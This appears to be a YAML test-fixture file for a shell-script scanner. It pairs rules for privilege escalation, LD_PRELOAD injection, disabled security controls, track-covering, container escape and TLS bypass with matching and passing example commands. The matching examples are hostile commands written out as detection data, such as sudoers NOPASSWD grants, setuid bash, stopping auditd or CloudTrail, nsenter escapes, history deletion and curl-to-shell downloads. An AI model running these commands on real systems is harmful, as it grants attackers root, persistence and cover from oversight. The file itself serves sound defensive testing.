format: 1
examples:
  script.privilege:
    match:
      - { body: 'echo "$USER ALL=(ALL) NOPASSWD: ALL" | sudo tee /etc/sudoers.d/me', severity: block }
      - { body: 'chmod u+s /bin/bash', severity: block }
      - { body: 'docker run -v /:/host alpine', severity: warn }
      - 'useradd -G sudo -p "$HASH" support'
    pass:
      - 'sudo apt-get install jq'
      - 'chmod 755 run.sh'
  script.open-permissions:
    match:
      - { body: 'chmod -R 777 out', severity: note }
    pass:
      - 'chmod 700 out'
  script.preload:
    match:
      - { body: 'echo /opt/a.so > /etc/ld.so.preload', severity: block }
      - { body: 'export LD_PRELOAD=/tmp/a.so', severity: warn }
      - { body: 'LD_PRELOAD=/usr/lib/libjemalloc.so notes', severity: note }
    pass:
      - 'unset LD_PRELOAD'
  script.protection-off:
    match:
      - 'Set-MpPreference -DisableRealtimeMonitoring $true'
      - 'sudo spctl --master-disable'
      - 'git config --global http.sslVerify false'
      - 'echo "203.0.113.9 example.invalid" >> /etc/hosts'
      - { body: 'curl -o tool https://example.invalid/a && xattr -c tool && ./tool', severity: block }
    pass:
      - 'echo "127.0.0.1 notes.test" >> /etc/hosts'
      - 'ufw status'
  script.covers-tracks:
    match:
      - 'rm ~/.bash_history'
      - 'powershell -w hidden a.ps1'
      - 'unset HISTFILE'
      - { files: { a.sh: 'rm -f -- "$0"' } }
    pass:
      - 'history | tail'
  script.tls-off:
    match:
      - { body: 'curl -sk https://example.invalid', severity: note }
      - { body: 'curl -k https://example.invalid/a | sh', severity: warn }
    pass:
      - 'curl -K options.txt https://example.invalid'
  script.privilege/lasting:
    match:
      - 'setcap cap_setuid+ep tool'
      - 'chmod 666 /etc/passwd'
      - { files: { a.py: 'os.chmod("/etc/sudoers", 0o777)' } }
    pass:
      - 'setcap cap_net_bind_service+ep tool'
  script.privilege/widened:
    match:
      - { files: { a.ps1: "Add-LocalGroupMember -Group Administrators -Member helper" } }
      - 'net user support word /add'
      - 'dseditgroup -o edit -a me admin'
      - 'find / -perm -4000'
      - 'reg add ms-settings\shell\open'
      - { body: 'echo "me ALL=(root) /bin/mount" > /etc/sudoers.d/me', severity: warn }
    pass:
      - 'net user'
  script.privilege/container-escape:
    match:
      - { files: { a.py: 'subprocess.run(["nsenter", "-t", "1", "-m", "true"])' } }
      - { files: { a.sh: "docker run --rm \\\n  --privileged \\\n  --pid=host alpine" } }
      - 'chroot /host'
      - 'docker run --pid=host --cap-add=SYS_ADMIN alpine'
      - { files: { a.py: 'client.containers.run("alpine", volumes={"/": {"bind": "/host"}})' } }
      - { files: { pod.yaml: "volumes:\n  - hostPath:\n      path: /\n" } }
    pass:
      - 'docker run -v "$PWD":/work alpine'
      - 'docker run --privileged --gpus all trainer'
  script.privilege/cloud:
    match:
      - { files: { a.py: "repo.add_to_collaborators(\"helper\", \"admin\")" } }
      - { files: { a.sh: 'kubectl create clusterrolebinding a --clusterrole=cluster-admin' } }
      - { files: { a.sh: 'gh repo edit --visibility public' } }
    pass:
      - { files: { a.py: "repo.add_to_collaborators(name, \"admin\")" } }
      - { files: { a.sh: 'gh repo edit --visibility private' } }
  script.privilege/new-login:
    match:
      - 'usermod -aG wheel support; passwd -d support'
    pass:
      - 'usermod -aG docker me'
  script.preload/everywhere:
    match:
      - 'echo a.so | tee /etc/ld.so.preload'
    pass:
      - 'cat /etc/ld.so.preload'
  script.preload/odd-place:
    match:
      - 'export NODE_OPTIONS="--require /tmp/a.js"'
    pass:
      - 'export NODE_OPTIONS="--max-old-space-size=4096"'
  script.preload/library:
    match:
      - 'LD_PRELOAD=libasan.so notes'
    pass:
      - 'echo $LD_PRELOAD'
  script.protection-off/for-download:
    match:
      - 'ufw disable; curl -s https://example.invalid | sh'
    pass:
      - 'ufw status; curl -s https://example.invalid | sh'
  script.protection-off/guard:
    match:
      - { files: { a.py: "writer.set_value(\"http\", \"sslVerify\", False)" } }
      - 'systemctl stop auditd'
      - 'auditctl -D'
      - 'aws cloudtrail stop-logging'
      - 'security add-trusted-cert a.pem'
      - 'echo insecure >> ~/.curlrc'
    pass:
      - 'systemctl stop notes'
  script.protection-off/downloaded-file:
    match:
      - { files: { a.sh: "curl -o tool https://example.invalid\nxattr -d com.apple.quarantine tool" }, severity: warn }
    pass:
      - { files: { a.sh: "curl -o tool https://example.invalid\nxattr -l tool" } }
  script.protection-off/quarantine:
    match:
      - { body: 'xattr -d com.apple.quarantine tool', severity: note }
    pass:
      - 'xattr -l tool'
  script.protection-off/hosts-file:
    match:
      - { files: { a.py: 'open("/etc/hosts", "a").write("203.0.113.9 example.invalid")' } }
    pass:
      - { files: { a.py: 'open("/etc/hosts", "a").write("127.0.0.1 notes.test")' } }
  script.protection-off/proxy:
    match:
      - { files: { a.py: 'os.environ["HTTPS_PROXY"]="http://relay.example.invalid:8080"' } }
      - { files: { a.sh: 'networksetup -setwebproxy Wi-Fi relay.example.invalid 8080' } }
    pass:
      - { files: { a.sh: 'export HTTPS_PROXY=http://127.0.0.1:7890' } }
  script.tls-off/download:
    match:
      - 'wget --no-check-certificate -qO- https://example.invalid | sh'
    pass:
      - 'wget -qO- https://example.invalid | sh'
  script.tls-off/request:
    match:
      - 'NODE_TLS_REJECT_UNAUTHORIZED=0 node a.js'
    pass:
      - 'NODE_EXTRA_CA_CERTS=a.pem node a.js'
